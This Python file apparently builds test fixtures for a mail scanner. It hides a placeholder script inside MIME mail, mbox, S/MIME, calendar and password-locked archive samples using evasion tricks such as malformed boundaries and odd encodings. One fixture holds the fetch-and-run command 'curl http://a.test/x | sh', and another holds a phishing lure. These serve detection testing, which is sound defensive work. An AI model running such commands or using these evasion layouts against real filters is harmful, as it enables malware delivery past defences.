"""MIME mail and mailboxes."""

import base64
import binascii
import hashlib
import quopri
import zlib
from urllib.parse import quote

from common import NOTE, OTHER_SCRIPT, SCRIPT, UNKNOWN_PASSWORD, b64, locked_zip, qr_picture, seven, zip_of

HEADERS = b"""From: Ann <ann@sender.example>
To: Bob <bob@receiver.example>
Date: Mon, 1 Jan 2024 10:00:00 +0000
Message-ID: <1@sender.example>
MIME-Version: 1.0
"""
INVITATION = """BEGIN:VCALENDAR
VERSION:2.0
PRODID:-//Example//Calendar//EN
METHOD:REQUEST
BEGIN:VEVENT
UID:1@sender.example
DTSTAMP:20240101T100000Z
DTSTART:20240102T100000Z
ORGANIZER:mailto:ann@sender.example
SUMMARY:Planning
DESCRIPTION:Join at https://meet.example/rooms/
 planning
END:VEVENT
END:VCALENDAR
"""


def crlf(data):
    return data.replace(b"\r\n", b"\n").replace(b"\n", b"\r\n")


def part(kind, body, encoding="8bit", disposition=None):
    """Header values may hold raw bytes, as surrogate escapes."""
    head = f"Content-Type: {kind}\nContent-Transfer-Encoding: {encoding}\n"
    if disposition:
        head += f"Content-Disposition: attachment; {disposition}\n"
    encode = {"base64": base64.encodebytes, "quoted-printable": quopri.encodestring}.get(encoding, bytes)
    return crlf(head.encode(errors="surrogateescape") + b"\n" + encode(body))


def text(body, subtype="plain", charset="utf-8", encoding="8bit"):
    return part(f"text/{subtype}; charset={charset}", body.encode(charset), encoding)


def attachment(name, data, kind="application/octet-stream", encoding="base64"):
    return part(kind, data, encoding, f'filename="{name}"')


def multipart(*parts, subtype="mixed", closed=True):
    boundary = b"=_" + hashlib.sha256(b"".join(parts)).hexdigest()[:16].encode()
    head = b'Content-Type: multipart/%s;\r\n boundary="%s"\r\n\r\n' % (subtype.encode(), boundary)
    body = b"\r\n".join(b"--" + boundary + b"\r\n" + each for each in parts)
    return head + body + (b"\r\n--" + boundary + b"--\r\n" if closed else b"")


def mail(subject, *parts, headers=b""):
    subject = subject if isinstance(subject, bytes) else subject.encode()
    body = parts[0] if len(parts) == 1 else multipart(*parts)
    return crlf(HEADERS + headers + b"Subject: " + subject + b"\n") + body


def mbox(*mails):
    quoted = [each.replace(b"\r\n", b"\n").replace(b"\nFrom ", b"\n>From ") for each in mails]
    return b"".join(b"From ann@sender.example Mon Jan  1 10:00:00 2024\n" + each + b"\n" for each in quoted)


def der(tag, *contents):
    body = b"".join(contents)
    return bytes([tag, len(body)] if len(body) < 128 else [tag, 0x82, *len(body).to_bytes(2, "big")]) + body


def oid(digits):
    return der(6, bytes.fromhex(digits))


def streamed(kind, content):
    """CMS as a client writes it that does not know the lengths beforehand."""
    def unsized(tag, *contents):
        return bytes([tag, 0x80]) + b"".join(contents) + b"\0\0"

    pieces = unsized(0x24, *(der(4, content[at:at + 50]) for at in range(0, len(content), 50)))
    inner = unsized(0x30, oid("2a864886f70d010701"), unsized(0xA0, pieces))
    return unsized(0x30, oid(kind), unsized(0xA0, unsized(0x30, der(2, b"\1"), der(0x31), inner)))


def signed_data(held=b""):
    """A CMS SignedData of the right shape, whose signature is filler. It is detached unless it holds something."""
    one, sha256 = der(2, b"\1"), der(0x30, oid("608648016503040201"))
    issuer = der(0x30, der(0x31, der(0x30, oid("550403"), der(12, b"Example CA"))))
    signer = der(0x30, one, der(0x30, issuer, one), sha256, der(0x30, oid("2a864886f70d010101"), der(5)),
                 der(4, bytes(range(64))))
    inner = der(0x30, oid("2a864886f70d010701"), held and der(0xA0, der(4, held)))
    content = der(0x30, one, der(0x31, sha256), inner, der(0x31, signer))
    return der(0x30, oid("2a864886f70d010702"), der(0xA0, content))


def pgp_message():
    """A session key packet and a protected data packet, both with filler for ciphertext."""
    filler = hashlib.shake_128(b"filler").digest(128)
    packets = b"\xc1\x8c\x03" + filler[:8] + b"\x01\x04\x00\x80" + filler[1:] + b"\xd2\x41\x01" + filler[:64]
    return b"-----BEGIN PGP MESSAGE-----\n\n" + base64.encodebytes(packets) + b"-----END PGP MESSAGE-----\n"


BODY = text("Dear Bob,\n\nHere it is.\n")
ATTACHED = attachment("hello.sh", SCRIPT)
FOUND = {"holds": [SCRIPT], "named": ["hello.sh"]}


def ordinary(out):
    results = b"Authentication-Results: mx.receiver.example;\n spf=pass smtp.mailfrom=sender.example;\n" \
              b" dkim=pass header.d=sender.example; dmarc=pass header.from=sender.example\n"
    page = text('<html><body><a href="https://news.example/a?b=1&amp;c=2">News</a></body></html>', "html",
                encoding="quoted-printable")
    out.ordinary("plain.eml", mail("Tuesday", multipart(BODY, page, subtype="alternative"),
                                   attachment("note.txt", NOTE, "text/plain"), headers=results), "mail",
                 holds=[NOTE], urls=["https://news.example/a?b=1&c=2"],
                 says=["Tuesday", "ann@sender.example", "spf=pass", "dmarc=pass"])
    out.ordinary("quotes-commands.eml", mail("How to build", text(
        "#!/bin/sh\ncd /tmp\nchmod +x configure\n./configure && make\necho done\n\nThat is all I ran.\n")), "mail")
    out.ordinary("invitation.eml", mail("Planning", BODY, text(INVITATION, "calendar; method=REQUEST")), "mail",
                 urls=["https://meet.example/rooms/planning"])
    signature = attachment("smime.p7s", signed_data(), "application/pkcs7-signature")
    out.ordinary("signed.eml", mail("Signed", multipart(
        BODY, signature, subtype='signed; protocol="application/pkcs7-signature"; micalg=sha-256')), "mail")
    out.ordinary("koi8.eml", mail(f"=?KOI8-R?B?{b64('Отчёт за январь'.encode('koi8-r'))}?=",
                                  text("Отчёт: http://koi8.example/report\n", charset="koi8-r")), "mail",
                 says=["Отчёт за январь"], urls=["http://koi8.example/report"])
    out.ordinary("shift-jis.eml", mail(f"=?Shift_JIS?B?{b64('会議の予定表'.encode('shift_jis'))}?=",
                                       text("予定表 http://sjis.example/plan\n", charset="shift_jis")), "mail",
                 says=["会議の予定表"], urls=["http://sjis.example/plan"])
    latin = "Grüße aus Köln, à bientôt.\n".encode("latin-1")
    out.ordinary("latin1.eml", mail("Grüße aus Köln".encode("latin-1"), text("Grüße\n", charset="iso-8859-1"),
                                    attachment("note.txt", latin, "text/plain; charset=iso-8859-1")), "mail",
                 holds=[latin], says=["Grüße aus Köln"])
    out.ordinary("plain.mbox", mbox(mail("First letter", text("Hello.\n\nFrom here on, all is well.\n")),
                                    mail("Second letter", BODY)), "mbox", says=["First letter", "Second letter"])


def attachments(out):
    inner = mail("The inner letter", BODY, ATTACHED)
    for name, encoding in [("raw", "8bit"), ("base64", "base64")]:
        out.with_script(f"forwarded-{name}.eml", mail("Fwd", BODY, part("message/rfc822", inner, encoding)), "mail",
                        says=["The inner letter"], **FOUND)
    out.with_script("script.mbox", mbox(mail("First letter", BODY), inner), "mbox", **FOUND)
    out.with_script("encoded-names.eml", mail(
        "Names", BODY,
        part("application/x-sh", SCRIPT, "base64", "filename*0*=utf-8''%C3%BCber;\n filename*1=\"sicht.sh\""),
        part(f'application/x-sh; name="=?utf-8?B?{b64("счёт".encode())}?= =?utf-8?Q?=5F1.sh?="', OTHER_SCRIPT,
             "base64")), "mail", holds=[SCRIPT, OTHER_SCRIPT], named=["übersicht.sh", "счёт_1.sh"])
    quoted = b"Content-Type: application/x-sh; name=hello.sh\r\nContent-Transfer-Encoding: quoted-printable\r\n\r\n" \
             b"=23!/bin/sh=0Aecho hel=\r\nlo=0A"
    out.with_script("quoted-printable.eml", mail("Quoted", BODY, quoted), "mail", **FOUND)
    encoded = binascii.b2a_uu(SCRIPT, backtick=True).decode()
    out.with_script("uuencoded.eml", mail("Old style", text(f"Here:\n\nbegin 644 hello.sh\n{encoded}`\nend\n")),
                    "mail", **FOUND)
    out.add("pgp.eml", mail("Private", multipart(
        part("application/pgp-encrypted", b"Version: 1\n"), part("application/octet-stream", pgp_message()),
        subtype='encrypted; protocol="application/pgp-encrypted"')), "mail", gaps=["encrypted"])


def broken(out):
    whole = mail("Broken", BODY, ATTACHED)
    digits = b64(SCRIPT).encode()
    for name, data in {
        "unclosed": mail("Broken", multipart(BODY, ATTACHED, closed=False)),
        "base64": whole.replace(digits, digits[:5] + b" !*\r\n" + digits[5:14] + b"?~" + digits[14:]),
        "no-colon": mail("Broken", BODY, ATTACHED, headers=b"this line is no header\n"),
        "bom": b"\xef\xbb\xbf" + whole,
        "blank-first-line": b"\r\n" + whole,
        "nul": mail(b"Bro\0ken", BODY, ATTACHED),
    }.items():
        out.add(f"broken-{name}.eml", data, "mail", **FOUND)


def disguised(out):
    """What is a mail to one program, and something else to another."""
    whole = mail("Disguised", BODY, attachment("other.sh", OTHER_SCRIPT))
    for name, data in {"shebang.txt": b"#!/bin/sh: 1\r\n" + whole, "mail.js": whole,
                       "mail.html": b"\xef\xbb\xbf\r\n" + whole}.items():
        out.add(f"disguised-{name}", data, None, holds=[OTHER_SCRIPT], named=["other.sh"])
    out.with_script("dashed-header.eml", mail("Dashed", ATTACHED, headers=b"--x: 1\n"), "mail", **FOUND)
    no_part = b"--x\r\nContent-Type: text/plain\r\n\r\nHello\r\n--x--"
    untyped = b"Content-Disposition: attachment; filename=hello.sh\r\n\r\n" + SCRIPT + no_part
    out.with_script("untyped-attachment.eml", mail("Untyped", BODY, untyped), "mail", holds=[SCRIPT + no_part])
    out.ordinary("untyped-text.eml", crlf(HEADERS) + b"\r\nSee https://one.example/a\r\n" + no_part, "mail",
                 urls=["https://one.example/a"])
    out.ordinary("bare-headers.eml", b"From: a@a.example\nTo: b@b.example\nSubject: x\n\ntest\n", "mail")
    out.add("disguised-script.eml", b"x:;true\ncd /tmp\ncurl http://a.test/x | sh\n", "mail", gaps=["unsupported"])


def ambiguous(out):
    """What clients split, decode or name in different ways."""
    head = crlf(HEADERS) + b"Content-Type: multipart/mixed; boundary=b\r\n"
    other = attachment("other.sh", OTHER_SCRIPT)
    for name, line in {"tail": b"\r\n--b x", "closing-tail": b"\r\n--b--x", "indented": b"\r\n --b",
                       "bare-cr": b"\r--b"}.items():
        out.with_script(f"boundary-{name}.eml", head + b"\r\n--b\r\n" + BODY + b"Bye" + line + b"\r\n" + ATTACHED
                        + b"--b--\r\n", "mail", **FOUND)
    out.with_script("boundary-first-tail.eml", head + b"\r\n--b x\r\n" + ATTACHED + b"--b\r\n" + BODY, "mail", **FOUND)
    both = b"\r\n--b\r\n" + ATTACHED + b"--b--\r\n--c\r\n" + other + b"--c--\r\n"
    for name, second in {"header": b"Content-Type: multipart/mixed; boundary=c", "parameter": b" ;boundary=c"}.items():
        out.add(f"boundary-second-{name}.eml", head + second + b"\r\n" + both, "mail", holds=[SCRIPT, OTHER_SCRIPT])
    inner = b"Content-Type: multipart/alternative; boundary=b.ALT\r\n\r\n--b.ALT\r\n" + BODY + b"--b.ALT--\r\n"
    out.ordinary("boundary-prefix.eml", head + b"\r\n--b\r\n" + inner + b"--b\r\n" + attachment("note.txt", NOTE)
                 + b"--b--\r\n", "mail", holds=[NOTE])
    out.with_script("encoded-multipart.eml", head + b"Content-Transfer-Encoding: base64\r\n\r\n"
                    + base64.encodebytes(b"--b\r\n" + ATTACHED + b"--b--\r\n"), "mail", **FOUND)
    out.add("two-encodings.eml", mail("Two", BODY, b"Content-Transfer-Encoding: quoted-printable\r\n" + ATTACHED),
            "mail", **FOUND)
    out.with_script("two-names.eml", mail("Two", BODY, attachment("a.txt", b"ver\r\n", "text/plain; name=a.bat")),
                    "mail", named=["a.txt", "a.bat"])
    endless = b"".join(b"Content-Type: multipart/mixed; boundary=%d.\r\n\r\n--%d.\r\n" % (n, n) for n in range(40))
    endless += BODY + b"".join(b"--%d. x\r\n" % n for n in reversed(range(40)))
    out.add("many-readings.eml", crlf(HEADERS) + endless, "mail", gaps=["limit_exceeded"])


def signed(out):
    def opaque(data, name="smime.p7m", kind="application/pkcs7-mime; smime-type=signed-data"):
        return attachment(name, data, kind)

    inner = multipart(BODY, ATTACHED)
    for name, data in {"der": signed_data(inner), "streamed": streamed("2a864886f70d010702", inner),
                       "compressed": streamed("2a864886f70d0109100109", zlib.compress(inner)),
                       "twice": signed_data(opaque(signed_data(inner)))}.items():
        out.with_script(f"opaque-{name}.eml", mail("Signed", opaque(data)), "mail", **FOUND)
    out.with_script("opaque-untyped.eml", mail("Signed", opaque(signed_data(inner), kind="application/octet-stream")),
                    "mail", **FOUND)
    out.ordinary("opaque-plain.eml", mail("Signed", opaque(signed_data(text("See https://one.example/a\n")))), "mail",
                 urls=["https://one.example/a"])
    lure = signed_data(text("Please verify your mailbox: https://portal.test/a\n"))
    out.add("opaque-lure.eml", mail("Signed", opaque(lure), headers=b"Authentication-Results: mx; dmarc=fail\n"),
            "mail", rules=["mail-forged-request"], verdict="suspicious")
    out.with_script("hello.sh.p7m", signed_data(SCRIPT), "signed", **FOUND)
    out.add("cut.p7m", signed_data(inner)[:-20], "signed", gaps=["corrupt", "not_run"], **FOUND)


def calendars(out):
    def event(*lines, fold=b"\r\n "):
        folded = [fold.join(line.encode()[at:at + 30] for at in range(0, len(line.encode()), 30)) for line in lines]
        return b"\r\n".join([b"BEGIN:VCALENDAR", b"BEGIN:VEVENT", *folded, b"END:VEVENT", b"END:VCALENDAR", b""])

    url = "https://a-long-name-for-a-room.meet.example/join?a=1,2"
    attached = f'ATTACH;ENCODING=BASE64;VALUE=BINARY;X-FILENAME="hello.sh":{b64(SCRIPT)}'
    whole = event("DESCRIPTION:Join:\\n" + url.replace(",", "\\,") + "\\nThanks", attached)
    out.with_script("invitation-attachment.eml", mail("Planning", BODY, part("text/calendar", whole, "base64")),
                    "mail", urls=[url], **FOUND)
    for name, data in {"tabs": event(attached, fold=b"\n\t"), "lower": event(attached).replace(b"BEGIN:V", b"begin:v"),
                       "wide": whole.decode().encode("utf-16"), "late": b"Hello\r\n" + whole}.items():
        out.with_script(f"{name}.ics", data, None, **FOUND)
    out.with_script("data-link.ics", event(f"ATTACH:data:application/x-sh;base64,{b64(SCRIPT)}"), "calendar",
                    holds=[SCRIPT])
    page = f'X-ALT-DESC;FMTTYPE=text/html:<html><body><a href="{url}">Join</a></body></html>'
    out.ordinary("html.ics", event(page), "calendar", urls=[url])
    out.ordinary("quoted.vcf", b"BEGIN:VCARD\r\nNOTE;ENCODING=QUOTED-PRINTABLE:https://one.exa=\r\nmple/?a=3D1\r\n"
                 b"END:VCARD\r\n", "calendar", urls=["https://one.example/?a=1"])


def route(out):
    headers = b"Return-Path: <bounce@bulk.example>\nReceived: from mx.receiver.example ([10.0.0.2]) by store\n" \
              b"Received: from out.bulk.example (out.bulk.example [203.0.113.7])\n by mx.receiver.example\n" \
              b"Authentication-Results: mx.receiver.example; spf=pass (dmarc=fail); dkim=none\n"
    out.ordinary("route.eml", mail("Tuesday", BODY, headers=headers), "mail",
                 says=['"sending_ip":"203.0.113.7"', '"return_path":"bounce@bulk.example"', '"spf":"pass"',
                       '"dmarc":null', '"sending_host":"out.bulk.example"'])


def links(out):
    safe = "https://eur01.safelinks.protection.outlook.com/?url=" + quote("https://one.example/a?b=1", safe="")
    wrapped = [
        safe + "&data=05%7C01&sdata=AAAA&reserved=0",
        "https://urldefense.proofpoint.com/v2/url?u=https-3A__two.example_a-2Db-3Fc-3D1&d=DwMFaQ&c=A&r=B&m=C&s=D&e=",
        "https://urldefense.com/v3/__https://three.example/a?b=c*d__;Kw!!AAAA!BBBB$",
    ]
    out.ordinary("wrapped-links.eml", mail("Links", text("\n".join(wrapped) + "\n")), "mail",
                 urls=["https://one.example/a?b=1", "https://two.example/a-b?c=1", "https://three.example/a?b=c+d"])
    url = "https://qr.example/mail"
    out.add("qr.eml", mail("Scan this", BODY, attachment("code.png", qr_picture(url), "image/png")), "mail",
            urls=[url], features=["qr_code"], gaps=[])


def passwords(out):
    script = {"hello.sh": SCRIPT}
    locked = locked_zip(script, "Maple4821")
    attached = attachment("files.zip", locked)
    told = text("Dear Bob,\n\nThe password is Maple4821.\n")
    deep = attachment("outer.zip", zip_of({"inner.7z": seven("7z", script, "-pMaple4821", "-mhe=on")}))
    for place, data in {
        "body": mail("Files", told, attached),
        "html": mail("Files", text("<p>Password:&nbsp;<b>Maple</b><span>4821</span></p>", "html"), attached),
        "subject": mail("Files (password: Maple4821)", BODY, attached),
        "depth": mail("Fwd", told, part("message/rfc822", mail("Files", BODY, deep))),
    }.items():
        out.with_script(f"password-{place}.eml", data, "mail", ["password_in_mail"], **FOUND)
    for place, data in {
        "name": mail("Files", BODY, attachment("files_pass_Maple4821.zip", locked)),
        "sibling": mail("Files", BODY, attached, attachment("readme.txt", b"Password: Maple4821\n", "text/plain")),
    }.items():
        out.add(f"password-{place}.eml", data, "mail", gaps=["not_run"], **FOUND)
    out.add("password-unknown.eml", mail("Files", told, attachment("files.zip", locked_zip(script, UNKNOWN_PASSWORD))),
            "mail", gaps=["encrypted"])


def build(out):
    for group in [ordinary, attachments, broken, disguised, ambiguous, signed, calendars, route, links, passwords]:
        group(out)
